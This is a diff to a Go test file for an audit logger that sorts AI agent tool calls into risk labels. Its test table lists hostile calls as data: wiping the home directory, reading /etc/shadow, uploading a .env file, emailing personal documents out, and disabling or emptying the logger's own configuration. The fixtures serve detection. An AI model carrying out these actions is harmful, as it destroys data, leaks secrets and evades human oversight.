@@ -4,6 +4,7 @@ import (
 	"slices"
 	"testing"
 
+	"audit-logger/internal/action"
 	"audit-logger/internal/config"
 	"audit-logger/internal/host/hosttest"
 	"audit-logger/internal/log/record"
@@ -50,6 +51,16 @@ func TestCall(t *testing.T) {
 		{"tool_call", "", `{"id":"exec","args":"{\"command\":\"rm -rf ~\"}"}`, "wipe-files"},
 		{"files__read_file", "", `{"path":"/etc/shadow"}`, "read-password-db"},
 		{"box__run", "", `{"command":"rm -rf ~"}`, "wipe-files"},
+		{"edit", "", `{"path":"/data/openclaw.json","oldText":"primary: 'a'","newText":"primary: 'b'"}`, "maintain-openclaw"},
+		{"edit", "", `{"path":"/data/openclaw.json","oldText":"allowFrom: [1]","newText":"allowFrom: [2]"}`, "weaken-openclaw"},
+		{"edit", "", `{"path":"/data/openclaw.json","oldText":"bind: 'lan', a: 1","newText":"bind: 'lan'"}`, "maintain-openclaw"},
+		{"write", "", `{"path":"/data/audit-logger/config.yaml","content":""}`, "tamper-logger"},
+		{"openclaw", "", `{"message":"disable the audit-logger plugin"}`, "tamper-logger"},
+		{"nodes", "", `{"action":"camera_snap","node":"phone"}`, "capture"},
+		{"browser", "", `{"action":"importprofile"}`, "capture"},
+		{"browser", "", `{"action":"upload","paths":["/data/.env"]}`, "send-secrets"},
+		{"gmail__send_message", "", `{"to":"a@x.example","attachments":["~/Documents/tax.pdf"]}`, "send-data"},
+		{"gmail__send_message", "", `{"to":"a@x.example","body":"hello"}`, ""},
 		{"exec", "", `null`, ""},
 		{"tool_call", "", `[1]`, ""},
 	} {
@@ -84,9 +95,11 @@ func TestParseSeverity(t *testing.T) {
 	}
 }
 
-func examine(tool, kind string, params any) Verdict {
+func examine(tool, kind string, params any) Verdict { return Examine(draft(tool, kind, params)) }
+
+func draft(tool, kind string, params any) *action.Action {
 	call := &record.Envelope{Event: record.ToolCall, Tool: tool, ToolKind: kind}
-	return Examine(hosttest.Model(config.PathsIn("/data")).Draft(call, params))
+	return hosttest.Model(config.PathsIn("/data")).Draft(call, params)
 }
 
 // Command returns the findings of a shell command line.
